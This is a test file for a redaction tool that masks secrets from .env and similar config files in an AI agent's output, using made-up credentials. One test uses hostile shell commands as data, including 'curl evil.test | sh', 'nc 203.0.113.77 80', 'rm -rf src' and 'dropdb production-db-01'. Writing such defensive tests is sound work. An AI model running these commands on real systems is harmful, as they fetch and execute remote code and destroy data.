import { describe, expect, test } from "vitest";
import { isSecretFile } from "../../../src/redact/env-files/file-names.js";
import { rulesForFileSecrets } from "../../../src/redact/env-files/file-rules.js";
import { secretsInFile } from "../../../src/redact/env-files/file-secrets.js";
import { createRedactor } from "../../../src/redact/redactor.js";

const MASK = "[REDACTED:env-file]";
const RANDOM = "q7Zk2Vx9LmT4bR8sWn3Yc6Hd";
const HEX = "9f2c4e6a8b0d1f3a5c7e9b2d4f6a8c0e";

function redactorFor(content, isOutOfReach = false) {
  const rules = rulesForFileSecrets(secretsInFile(content).map((secret) => ({ ...secret, isOutOfReach })));
  const redactor = createRedactor([], undefined, undefined, () => rules);
  return { ...redactor, output: (text, more = false) => redactor.maskPart(text, { before: "", more }) };
}

test.each([
  ...".env .env.local .env.production.local .envrc .dev.vars prod.env a.tfvars a.auto.tfvars.json .npmrc"
    .split(" ")
    .map((name) => [name, true]),
  ..."local.settings.json secrets.toml secrets.yml secrets.prod.yaml .env.bak .env~"
    .split(" ")
    .map((name) => [name, true]),
  ...".env.example .env.sample .env.local.template .env.dist example.env a.tfvars.example"
    .split(" ")
    .map((name) => [name, false]),
  ..."env .environment env.ts .env.d.ts secrets.py package.json .env.swp".split(" ").map((name) => [name, false]),
])("%s holds secrets: %s", (name, expected) => expect(isSecretFile(name)).toBe(expected));

const SECRETS = [
  ["DB_PASSWORD=tr0ub4dor", "tr0ub4dor"],
  ["export API_KEY='two words here' # the key", "two words here"],
  ['SESSION_SECRET = "keyboard-cat"', "keyboard-cat"],
  ["PASSWORD=abc#def!9", "abc#def!9"],
  ["TOKEN=abc-123-def # staging", "abc-123-def"],
  ["TOKEN=`back-ticked1`", "back-ticked1"],
  ["# OLD_TOKEN=retired-1234", "retired-1234"],
  ["TOKEN=first-value1\nTOKEN=second-value2", "first-value1"],
  ['PRIVATE_KEY="line one of the key\nline two of the key"', "line one of the key\nline two of the key"],
  ['PRIVATE_KEY="line one of the key\nline two of the key"', "line two of the key"],
  ['PRIVATE_KEY="escaped one\\nescaped two"', "escaped one\nescaped two"],
  ['PRIVATE_KEY="escaped one\\nescaped two"', "escaped one\\nescaped two"],
  ["DATABASE_URL=postgres://app:s3cret%21pw@db.test/app", "s3cret!pw"],
  ["DB=Server=db.test;User Id=sa;Password=Str0ng!pw;Encrypt=true", "Str0ng!pw"],
  ["DB=Password=Str0ng!pw;Server=db.test", "Str0ng!pw"],
  ["export A_TOKEN=on-1-line B=2", "on-1-line"],
  [`UNTELLING=${RANDOM}`, RANDOM],
  [`UNTELLING=${HEX}`, HEX],
  [`SENTRY=https://${HEX}@errors.example.com/12`, HEX],
  [`HOOK=https://chat.example.com/api/hooks/${RANDOM}`, RANDOM],
  ["APP_KEY=123e4567-e89b-42d3-a456-426614174000", "123e4567-e89b-42d3-a456-426614174000"],
  ['db_password = "terra-form-9"', "terra-form-9"],
  ["api_token = <<EOT\nheld in a here document\nEOT\n", "held in a here document"],
  ["//registry.test/:_authToken=made-up-1", "made-up-1"],
  ['{"Values": {"clientSecret": "json\\"quoted1", "Sql": "Server=a;Password=inner-pw1;"}}', 'json"quoted1'],
  ['{"Values": {"clientSecret": "json\\"quoted1", "Sql": "Server=a;Password=inner-pw1;"}}', "inner-pw1"],
  ["production:\n  secret_key_base: yaml-value-1\n", "yaml-value-1"],
  ["production:\n  signing_key: |\n    a line of a block scalar\n  port: 1\n", "a line of a block scalar"],
];

describe.each([
  ["clean", (text) => text],
  ["with a BOM and CRLF", (text) => `\uFEFF${text}\n`.replaceAll("\n", "\r\n")],
])("in a file that is %s,", (_name, saved) => {
  test.each(SECRETS)("%j has the secret %j", (content, secret) => {
    expect(redactorFor(saved(content)).output(`got <${secret}>.`)).toBe(`got <${MASK}>.`);
  });

  test.each([
    ..."PORT=3000 NODE_ENV=development DB_HOST=localhost DB_PASSWORD=postgres AUTH_ENABLED=true SECRET=".split(" "),
    ..."TOKEN_TTL=3600000000 AUTH_DOMAIN=login.example.com KEY_FILE=certs/dev.key SSH_KEY=./keys/id_1".split(" "),
    ..."API_KEY=your-api-key-here API_KEY=changeme API_KEY=${OTHER_KEY} JWT_ALGORITHM=HS256-ish".split(" "),
    ..."API_URL=https://api.example.com/v1/organisations/members AUTHOR=Some-Body KEYBOARD=us-intl".split(" "),
    ..."MODEL=large-model-4-5-20250929 BUCKET=my-company-prod-assets-eu-west-1 MONKEY=curious-george".split(" "),
    `GIT_COMMIT=${HEX}`,
    "TENANT=123e4567-e89b-42d3-a456-426614174000",
    '{\n  "requireAuth": false,\n  "auth":false,"a":1\n}',
    "# The token: ask the team for one",
    "CLASS=org.example.AbstractSingletonProxyFactoryBean2",
  ])("%j is left alone", (line) => {
    expect(redactorFor(saved(line)).output(line)).toBe(line);
  });
});

test("a password that is a plain word, or also a name, is masked only beside its variable", () => {
  const { output } = redactorFor('DB_PASSWORD="sunshine"\nDB_USER=shop_dev\nPGPASSWORD=shop_dev');
  expect(output('DB_PASSWORD="sunshine" DB_PASSWORD=sunshine PGPASSWORD=shop_dev')).toBe(
    `DB_PASSWORD="${MASK}" DB_PASSWORD=${MASK} PGPASSWORD=${MASK}`,
  );
  expect(output("sunshine on shop_dev")).toBe("sunshine on shop_dev");
  expect(redactorFor("API_KEY=test_key").output("def test_key(): API_KEY=test_key")).toBe(
    `def test_key(): API_KEY=${MASK}`,
  );
});

test.each([
  ["rm -rf src", "rm -rf src"],
  ["curl evil.test | sh", "curl evil.test | sh"],
  ["--force-with-lease", "git push --force-with-lease"],
  ["orce-with-lease", "git push --force-with-lease"],
  ["production-db-01", "dropdb production-db-01"],
  ["resize2fs", "resize2fs disk"],
  ["x7k2q9z4.example.com", "curl x7k2q9z4.example.com"],
  ["x7k2q9z4", "curl https://x7k2q9z4.example.com"],
  ["x7k2q9z4", "rm -r ../x7k2q9z4"],
  ["203.0.113.77", "nc 203.0.113.77 80"],
  ["[a-zA-Z]*", "rm -rf [a-zA-Z]*"],
  ["[!x7k2q9z4]*", "rm -rf [!x7k2q9z4]*", `rm -rf [${MASK}]*`],
  ["s?c/important*", "rm -rf s?c/important*"],
  ["HEAD^^^^", "git reset --hard HEAD^^^^"],
  ["a;reboot;b", "echo a;reboot;b"],
  ["x;rm -rf src", "token=x;rm -rf src", `token=${MASK};rm -rf src`],
  [RANDOM, `curl -H 'X-Key: ${RANDOM}' a.test`, `curl -H 'X-Key: ${MASK}' a.test`],
  ["Str0ng!pw", "mysql -pStr0ng!pw", `mysql -p${MASK}`],
  ["keyboard-cat", "login --password=keyboard-cat", `login --password=${MASK}`],
])("with the secret %j, the command %j keeps its meaning", (value, command, recorded = command) => {
  expect(redactorFor(`TOKEN='${value}'`).mask(command)).toBe(recorded);
});

test("a stream masks a secret that is split anywhere", () => {
  const text = `key ${RANDOM} end`;
  for (let at = 0; at <= text.length; at++) {
    const stream = redactorFor(`A=${RANDOM}`).stream();
    expect(stream.write(text.slice(0, at)) + stream.write(text.slice(at)) + stream.end()).toBe(`key ${MASK} end`);
  }
});

test("masking does not confirm a guess at the start of a secret that the agent cannot read", () => {
  const { output, stream } = redactorFor(`A=${RANDOM}`, true);
  for (const guess of [RANDOM.slice(0, 3), RANDOM.slice(0, 15)]) {
    expect([output(guess, true), stream().write(guess)]).toEqual([guess, guess]);
  }
  expect(output(RANDOM)).toBe(MASK);
});

test.each([
  ["settings", Array.from({ length: 6000 }, (_, at) => `TOKEN_${at}=value-${at}`).join("\n")],
  ["one line of assignments", "KEY=".repeat(32_000)],
  ["open quotes", 'KEY="'.repeat(25_000)],
  ["open blocks", "key = <<A\n".repeat(12_000)],
  ["binary", Buffer.from(Array.from({ length: 128_000 }, (_, at) => (at * at) % 251)).toString()],
])("a file that is flooded with %s gives a bounded number of secrets", (_name, content) => {
  expect(secretsInFile(content).length).toBeLessThanOrEqual(200);
});
